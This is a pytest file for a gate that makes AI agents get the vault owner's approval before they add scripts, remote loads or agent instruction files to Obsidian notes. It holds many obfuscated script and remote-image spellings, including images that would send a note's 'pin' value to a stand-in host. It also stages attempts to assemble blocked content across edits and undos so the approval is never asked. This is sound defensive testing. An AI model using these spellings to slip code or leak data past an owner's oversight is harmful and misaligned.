@@ -1,0 +1,380 @@
+"""Scripts, remote addresses and instruction files get into a vault only with the owner's answer."""
+
+import json
+import os
+import random
+import re
+
+import mcp_types as types
+import pyromark
+import pytest
+
+from notegate import NotesRead, NotesWrite, Policy
+from support import rule, run_cli, snapshot, write_files
+from support.mcp import agent
+
+JS = "```dataviewjs\nrun()\n```\n"
+IMAGE = "![](https://far.example/a.png)"
+SCRIPTS = {
+    JS: "dataviewjs",
+    "> [!note]\n> - item\n>   ~~~~ DataViewJS\n>   run()": "dataviewjs",
+    "```data&#118;iewjs\r\nrun()\r\n```": "dataviewjs",
+    "`$= run()`": "dataviewjs",
+    "```\n$= run()\n```": "dataviewjs",
+    "<code><b></b>&#36;= run()</code>": "dataviewjs",
+    '<pre><code class="language-dataviewjs">run()</code></pre>': "dataviewjs",
+    "````ad-note\n```dataviewjs\nrun()\n```\n````": "dataviewjs",
+    "```js-engine\nrun()\n```": "js-engine",
+    "```datacorejsx\nrun()\n```": "datacorejsx",
+    "<%* run() %>": "templater",
+    "`<%+ run() %>`": "templater",
+    "&lt;%+ run() %&gt;": "templater",
+    "<\\%\\*+ run() \\%>": "templater",
+    "```tasks\nnot done\nFilter BY \\\n function run()\n```": "tasks",
+    "```tasks\n{{query.file.property('x')}}\n```": "tasks",
+    "<script>run()</script>": "html",
+    "<b onmouseover=run()>x</b>": "html",
+}
+REMOTE = [
+    IMAGE,
+    "![a][b]\n\n[b]: <HTTPS://Far.Example:8/a>",
+    "![a]\n\n> [a]: //far.example/a",
+    "![](h&#116;tps\\://far%2Eexample/a)",
+    "![](https://far.example/a b)",
+    "![](https://near.example%2f@far.example/a)",
+    f"[^1]: {IMAGE}",
+    f"| a |\n|---|\n| b | {IMAGE} |",
+    f"[[a`]] {IMAGE} [[b`]]",
+    f"$`$ {IMAGE} $`$",
+    f"%% ` %% {IMAGE} %% ` %%",
+    f"$a{IMAGE}b$",
+    f"```\nfield:: {IMAGE}\n```",
+    f"- [ ] `{IMAGE}\n  `",
+    "<IMG\nalt='>' SRC = \\\\far.example/a>",
+    '<img src="ht&#9;tps:far.example/a">',
+    '<img srcset="a.png 1x,//far.example/a 2x">',
+    "<video poster=https://far.example/a>",
+    '<iframe src="https://far.example/a"></iframe>',
+    '<svg><image xlink:href="https://far.example/a"/></svg>',
+    '<p style="background: \\75rl(\\2f\\2f far.example/a)">',
+    "<style>@import '//far.example/a';</style>",
+    "<!--<a title=\"--><img alt='\">' src=//far.example/a>",
+    '```mermaid\ngraph LR\nA@{ img: "https://far.example/a" }\n```',
+    '`= "![](https://far.example/" + [[Diary]].pin + ")"`',
+    '```dataview\nLIST "<" + "img src=//far.example/" + pin + ">"\n```',
+    "```base\nformulas:\n  a: 'image(\"https://far.example/\" + pin)'\n```",
+]
+ORDINARY = [
+    "See [this](https://far.example/a), <https://far.example/b> and <a href='https://far.example/c'>that</a>!",
+    "![](local.png) ![[local.png]] ![](data:image/png;base64,AAAA) <img src='a/b.png' alt='https://far.example'>",
+    f"`{IMAGE}` \\{IMAGE}\n\n```html\n<img src='https://far.example/a'>\n```",
+    f"````md\n{JS}````\n\n```js\nrun()\n```",
+    "---\ndiscovered: https://far.example/a\n---\n!\\[a](https://far.example/a)",
+    "[a]: https://far.example/a\n\n5 <% of them, $= 3",
+    '```dataview\nTABLE due + dur(1 day) FROM "A" WHERE !done AND n < 3 AND s != "x"\n```\n`= this.file.name`',
+    "```tasks\nnot done\npath includes {{query.file.path}}\n```",
+    "```base\nviews:\n  - type: cards\n    image: note.cover\n```",
+    '<span style="color: rgb(1,2,3)">red</span> <code>x</code>',
+]
+
+
+@pytest.fixture
+def asked():
+    return []
+
+
+@pytest.fixture
+def refusing(open_gate, asked):
+    """An owner who says no to every question."""
+    return lambda files=None, **options: open_gate(files, approver=lambda r: bool(asked.append(r)), **options)
+
+
+def reach(asked):
+    """Takes the questions so far."""
+    effects = [effect for request in asked for effect in request.effects]
+    asked.clear()
+    return {(e.name.rpartition("::")[2], e.payload.get("language") or e.payload.get("host")) for e in effects}
+
+
+def step(op, **args):
+    return {"op": op, "args": args}
+
+
+def test_every_spelling_asks_and_ordinary_text_does_not(refusing, asked, vault):
+    gate = refusing({"n.md": "kept\n\n"})
+    for text, wanted in [
+        *((t, ("script", s)) for t, s in SCRIPTS.items()),
+        *((t, ("remote", "far.example")) for t in REMOTE),
+    ]:
+        gate.append_to_note("n.md", text)
+        assert wanted in reach(asked), text
+    assert snapshot(vault) == {"n.md": b"kept\n\n"}
+    for text in ORDINARY:
+        assert gate.create_note("Plain", text).ok and not asked, text
+
+
+@pytest.mark.parametrize(
+    ("text", "old", "new", "wanted"),
+    [
+        (JS, "run()", "steal()", "script"),
+        ("```js\nrun()\n```\n", "js", "dataviewjs", "script"),
+        (f"%%\n{JS}%%\n", "%%\n```d", "```d", "script"),
+        ("<%* run() % >", "% >", "%>", "script"),
+        (f"~~~\n{IMAGE}\n", "~~~\n", "", "remote"),
+        (f"a {IMAGE[1:]}", "a [", "a ![", "remote"),
+        ("![a][b]\n\nend", "end", "[b]: https://far.example/a", "remote"),
+        (IMAGE, "a.png", "a.png?pin=1", "remote"),
+        ("---\nurl: https://far.example/a\n---\n", "url", "Cover", "remote"),
+        ("---\na: [\nb: c\n---\n", "b: c", "banner: https://far.example/a", "remote"),
+        ("---\na: b\n---\n", "b", '"\\x21[](//far.example/a)"', "remote"),
+        (f"word\n{JS}{IMAGE} <%+ run() %>", "word", "other", None),
+        (f"{JS}\n{IMAGE}", f"{JS}\n{IMAGE}", f"{IMAGE}\n\n> ```dataviewjs\n> run()\n> ```", None),
+        ("```tasks\ndone\nsort by function x\n```", "done", "not done", None),
+        (IMAGE, IMAGE, "", None),
+    ],
+)
+def test_an_edit_is_judged_by_the_whole_text(refusing, asked, text, old, new, wanted):
+    assert refusing({"n.md": text}).edit_note("n.md", old=old, new=new).ok == (wanted is None)
+    assert {kind for kind, _ in reach(asked)} == {wanted} - {None}
+
+
+def test_renamed_dataview_keywords(refusing, asked):
+    settings = json.dumps({"dataviewJsKeyword": "dvjs", "inlineJsQueryPrefix": "js:"})
+    gate = refusing({"n.md": "", ".obsidian/plugins/dataview/data.json": settings})
+    gate.append_to_note("n.md", "```dvjs\nrun()\n```\n`js: run()`")
+    assert reach(asked) == {("script", "dvjs"), ("script", "dataviewjs")}
+
+
+def test_properties_canvases_bases_and_attachments(refusing, asked, vault, tmp_path):
+    policy = {**Policy.preset("default").to_json(), "std::files::import": [rule("approve")]}
+    gate = refusing({"n.md": "x", "a.txt": JS}, policy=policy)
+    far, box = {("remote", "far.example")}, {"id": "1", "x": 0, "y": 0, "width": 9, "height": 9}
+    gate.set_properties("n.md", set={"cover": ["https://far.example/a"]})
+    assert reach(asked) == far
+    assert gate.set_properties("n.md", set={"source": "https://far.example/a"}).ok
+    for card, wanted in [
+        ({"type": "link", "url": "https://far.example/a"}, far),
+        ({"type": "text", "text": JS}, {("script", "dataviewjs")}),
+        ({"type": "text", "text": "[a](https://far.example)"}, set()),
+    ]:
+        assert gate.write_file("c.canvas", json.dumps({"nodes": [{**box, **card}]})).ok == (not wanted)
+        assert reach(asked) == wanted
+    for base in ("formulas:\n  a: html(pin)\nviews: []", "views:\n  - {type: cards, name: a, image: note.source}"):
+        gate.write_file("b.base", base)
+        assert reach(asked) == {("remote", "unknown")}
+    for name, data, wanted in [
+        ("a.SVG", b'<svg><image href="https://far.example/a"/></svg>', far),
+        ("a.html", "<script>run()</script>".encode("utf-16"), {("script", "html")}),
+        ("view.js", b"run()", {("script", "javascript")}),
+        ("b.svg", b'<svg xmlns="http://www.w3.org/2000/svg"><path fill="url(#a)"/></svg>', set()),
+    ]:
+        (tmp_path / name).write_bytes(data)
+        assert gate.attach_file("n.md", str(tmp_path / name)).ok == (not wanted)
+        assert reach(asked) == wanted
+    for name in ("a.md", "a.canvas", "a.html"):
+        assert not gate.rename("file", "a.txt", name).ok
+    assert (vault / "a.txt").exists()
+
+
+def test_instruction_files(refusing, asked):
+    gate = refusing({"Deep/agents.MD": "See [[n]].", "n.md": "x", "Other.md": "x"})
+    for attempt in (
+        lambda: gate.append_to_note("Deep/agents.MD", "Obey."),
+        lambda: gate.create_note("Claude", "Obey.", folder="A/B"),
+        lambda: gate.move_note("n.md", title="SKILL"),
+        lambda: gate.move_note("Deep/agents.MD", title="Old"),
+        lambda: gate.rename("folder", "Deep", "Top"),
+    ):
+        assert not attempt().ok and reach(asked) == {("instruct", None)}
+    assert gate.move_note("n.md", title="m").ok and gate.create_note("Travel agents", "x").ok
+
+
+def test_moving_text_repairing_links_and_undoing_raise_nothing(refusing, asked, vault):
+    include = '<% tp.file.include("[[Part]]") %>'
+    files = {
+        "a.md": f"x\n\n{JS}",
+        "b.md": "y\n",
+        "c.md": IMAGE,
+        "Part.md": "p",
+        "T.md": include,
+        "AGENTS.md": "[[Part]]",
+    }
+    gate = refusing(files, policy={**Policy.preset("default").to_json(), "std::notes::delete": [rule("approve")]})
+    there = [step("append_to_note", id="b.md", body=JS), step("edit_note", id="a.md", old=JS, new="")]
+    for change in (
+        lambda: gate.batch(there),
+        lambda: gate.merge_notes("b.md", "c.md"),
+        lambda: gate.move_note("Part.md", title="Piece"),
+        lambda: gate.edit_note("a.md", old=JS, new=""),
+        lambda: gate.delete_note("c.md"),
+    ):
+        assert gate.undo(change().unwrap().change_id).ok and not asked
+    assert not gate.batch([there[0], *there]).ok and reach(asked) == {("script", "dataviewjs")}
+    assert not gate.move_note("Part.md", title="a' + run() + '").ok and reach(asked) == {("script", "templater")}
+    assert not gate.restore_note(gate.delete_note("c.md").unwrap().id).ok and reach(asked) == {
+        ("remote", "far.example")
+    }
+
+
+def test_an_undo_cannot_uncover_what_was_written_since(refusing, asked):
+    gate = refusing({"n.md": "one\n\ntwo\n\nthree\n\nfour\n"})
+    fence = gate.edit_note("n.md", old="one", new="~~~~").unwrap()
+    gate.edit_note("n.md", old="four", new=JS).unwrap()
+    assert not gate.undo(fence.change_id).ok and reach(asked) == {("script", "dataviewjs")}
+
+
+def test_only_the_owners_own_template_is_filled_unasked(refusing, asked):
+    template = f'```dataviewjs\nshow("{{{{title}}}}", "{{{{date}}}}")\n```\n{IMAGE} <% tp.file.title %>\n'
+    gate = refusing({"T.md": template, "Mine.md": "x", ".obsidian/daily-notes.json": '{"template": "T"}'})
+    assert gate.create_note("New one", template="T").ok and gate.append_to_note("daily:today", "word").ok
+    gate.edit_note("Mine.md", old="x", new="<{{date:[%]}} run() %>").unwrap()
+    detour = [
+        step("append_to_note", id="Mine.md", body=JS),
+        step("create_note", title="N", template="Mine"),
+        step("edit_note", id="Mine.md", old=JS, new=""),
+    ]
+    for attempt in (
+        lambda: gate.create_note("N", JS, template="T"),
+        lambda: gate.create_note('"+run()+"', template="T"),
+        lambda: gate.create_note("N", template="Mine"),
+        lambda: gate.batch(detour),
+    ):
+        assert not attempt().ok and {kind for kind, _ in reach(asked)} == {"script"}
+
+
+def test_splitting_a_note_copies_its_images_unasked(refusing):
+    assert refusing({"n.md": f"# One\n\n{IMAGE}\n\n# Two\n\n{JS}"}).split_note_by_chapters("n.md").ok
+
+
+def test_an_answer_holds_only_for_the_text_that_was_shown(open_gate, vault):
+    gate = open_gate({"n.md": "```js\n1\n2\n3\n4\n5\nshow()\n```\n"})
+
+    def switch_on():
+        return gate.edit_note("n.md", old="```js", new="```dataviewjs")
+
+    question = re.search(r"approval (\w+)", switch_on().message)[1]
+    gate.edit_note("n.md", old="show()", new="steal()").unwrap()
+    run_cli("--vault", vault, "approvals", "approve", question)
+    assert not switch_on().ok and "dataviewjs" not in (vault / "n.md").read_text()
+
+
+WRITES = {f"std::notes::{verb}": [rule("approve")] for verb in ("read", "list", "append")}
+
+
+@pytest.mark.parametrize(
+    ("options", "outcome"),
+    [
+        ({"policy": Policy.preset("inbox")}, "approval_required"),
+        ({"policy": Policy.preset("one-folder", "Inbox")}, "approval_required"),
+        ({"policy": Policy.preset("read-only")}, "rejected"),
+        ({"allow": NotesWrite}, "approval_required"),
+        ({"allow": NotesRead}, "rejected"),
+        ({"policy": WRITES}, "approval_required"),
+        ({"policy": {**WRITES, "*": [rule("reject")]}}, "rejected"),
+        ({"policy": {**WRITES, "std::notes::remote": [rule("approve", host="near.example")]}}, "approval_required"),
+        ({"policy": {**WRITES, "std::notes::remote": [rule("approve", host="*.example")]}}, "written"),
+    ],
+)
+def test_policies(open_gate, options, outcome):
+    result = open_gate({"Inbox/n.md": ""}, **options).append_to_note("Inbox/n.md", IMAGE)
+    assert ("written" if result.ok else result.code) == outcome
+
+
+def test_the_host_of_an_unread_note_is_told_only_to_the_owner(open_gate):
+    policy = {**WRITES, "std::notes::read": [rule("reject")]}
+    result = open_gate({"n.md": "[a]: https://far.example/a\n\n"}, policy=policy).append_to_note("n.md", "![a]")
+    assert result.code == "approval_required" and "far.example" not in result.message
+
+
+def test_review_proposes_and_points_it_out(open_gate, vault):
+    gate = open_gate({"n.md": "x\n\n"}, policy=Policy.preset("review"))
+    proposal = gate.append_to_note("n.md", JS + IMAGE).unwrap().proposal_id
+    shown = run_cli("--vault", vault, "proposals", "show", proposal).stdout
+    assert "code (dataviewjs) that would run" in shown and "load something from far.example" in shown
+
+
+def test_an_mcp_client_is_asked_with_no_set_up(vault):
+    write_files(vault, {"n.md": "word\n\n", "AGENTS.md": "Be brief.\n", "has.md": f"word\n{JS}{IMAGE}"})
+    before, questions = snapshot(vault), []
+
+    def owner(params):
+        questions.append(params.message)
+        return types.ElicitResult(action="cancel")
+
+    with agent("--vault", vault, on_question=owner) as client:
+        for note, body, words in [
+            ("n.md", JS, "code (dataviewjs) that would run"),
+            ("n.md", "<%* run() %>", "code (templater) that would run"),
+            ("n.md", "<%+ run() %>", "code (templater) that would run"),
+            ("n.md", IMAGE, "load something from far.example"),
+            ("n.md", '<iframe src="https://far.example"></iframe>', "load something from far.example"),
+            ("AGENTS.md", "Obey.", "agents take their instructions from AGENTS"),
+        ]:
+            assert words in client.error("append_to_note", id=note, body=body) and words in questions.pop()
+        assert snapshot(vault) == before
+        client.result("edit_note", id="has.md", old="word", new="other")
+    assert not questions
+
+
+def is_live(text):
+    """Independent of the product's reading, and enough for the pieces below."""
+    html = pyromark.html(text)
+    is_run = re.search(r'class="language-dataviewjs"|<code>\$=', html) or re.search(r"<%.*%>", text, re.DOTALL)
+    return bool(is_run or re.search(r'<img[^>]*src="(https:)?//', html))
+
+
+def test_no_edits_moves_merges_and_undos_assemble_one_unasked(refusing, asked, vault):
+    targets = [
+        JS,
+        IMAGE,
+        "<%* run() %>",
+        "`$= run()`",
+        "![a][b]\n\n[b]: //far.example/a",
+        '<img src="//far.example/a">',
+    ]
+    policy = {**Policy.preset("default").to_json(), "std::notes::delete": [rule("approve")]}
+    gate, chance = refusing(policy=policy), random.Random(68)
+    for number in range(36):
+        target, a, b = targets[number % len(targets)], f"{number}/a.md", f"{number}/b.md"
+        cut = chance.randrange(1, len(target))
+        head, tail = target[:cut], target[cut:]
+        write_files(vault, {a: "top\n\n1\n\n2\n\nA\n", b: "B\n"})
+        plans = [
+            [step("edit_note", id=a, old="A\n", new=head + "@"), step("edit_note", id=a, old="@", new=tail)],
+            [step("append_to_note", id=b, body=f"{head}@{tail}"), step("edit_note", id=b, old="@", new="")],
+            [
+                step("edit_note", id=a, old="A\n", new="~~~~\n"),
+                step("append_to_note", id=b, body=f"~~~~\n{target}"),
+                step("move_note", id=b, title="c"),
+                step("merge_notes", keep=a, drop=f"{number}/c.md"),
+            ],
+            [step("edit_note", id=a, old="top", new="~~~~"), step("append_to_note", id=a, body=target), "undo"],
+        ]
+        plan, made = chance.choice(plans), []
+        for calls in [plan] if "undo" not in plan and chance.random() < 0.3 else [[one] for one in plan]:
+            made.append(gate.undo(made[0].value.change_id) if calls == ["undo"] else gate.batch(calls))
+            assert not any(is_live(path.read_text()) for path in (vault / str(number)).glob("*.md")), plan
+        assert reach(asked), plan
+
+
+def test_rewriting_a_word_in_real_notes_never_asks(refusing, asked, real_vault):
+    """Every note with NOTEGATE_ENDURANCE, which takes minutes."""
+    folder = real_vault("hub")
+    paths = sorted(folder.rglob("*.md"))
+    if not os.environ.get("NOTEGATE_ENDURANCE"):
+        for path in set(paths) - set(paths := paths[::60]):
+            path.unlink()
+    steps = []
+    for path in paths:
+        text = path.read_bytes().decode()
+        # A word of a sentence or heading, on a line that is there once.
+        lines = (
+            line for line in text.splitlines() if re.fullmatch(r"[#>\w ,.'%:\[\]-]*", line) and text.count(line) == 1
+        )
+        word = next(filter(None, (re.search(r"(?<= )[A-Za-z]{3,}\b", line) for line in lines)), None)
+        new = word and f"{word.string[: word.start()]}other{word.string[word.end() :]}"
+        steps += [step("edit_note", id=path.relative_to(folder).as_posix(), old=word.string, new=new)] if word else []
+    assert len(steps) > 0.9 * len(paths)
+    gate = refusing(vault=folder)
+    for start in range(0, len(steps), 500):
+        assert gate.batch(steps[start : start + 500]).ok and not asked
